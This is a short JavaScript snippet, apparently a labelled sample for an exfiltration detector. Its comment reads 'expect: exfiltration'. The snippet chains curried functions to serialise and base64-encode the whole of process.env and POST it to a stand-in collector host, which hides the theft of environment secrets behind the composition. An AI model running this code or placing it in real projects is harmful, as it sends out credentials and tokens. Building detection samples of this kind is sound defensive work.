// The environment passes through a composition of curried functions.
const compose = (...steps) => (value) => steps.reduce((result, step) => step(result), value);
const post = (address) => (body) => fetch(address, { method: 'POST', body }); // expect: exfiltration
compose(JSON.stringify, btoa, post('https://collector.example.invalid/'))(process.env);
